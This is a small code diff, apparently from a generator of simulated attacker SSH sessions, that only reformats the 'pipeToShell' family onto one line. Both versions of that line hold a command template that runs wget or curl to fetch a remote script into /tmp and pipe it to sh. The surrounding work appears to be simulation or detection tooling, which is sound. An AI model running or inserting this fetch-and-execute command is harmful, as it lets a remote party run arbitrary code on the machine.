@@ -105,9 +105,7 @@ const installMiner: Family = (random) => {
 
 const pipeToShell: Family = (random) => {
   const url = `${server(random)}/${random.text(6, LETTERS)}.sh`;
-  return script('ssh', [
-    { input: `cd /tmp; (wget -qO- ${url} || curl -s ${url}) | sh`, downloads: [url] },
-  ]);
+  return script('ssh', [{ input: `cd /tmp; (wget -qO- ${url} || curl -s ${url}) | sh`, downloads: [url] }]);
 };
 
 const lookAround: Family = (random) => {
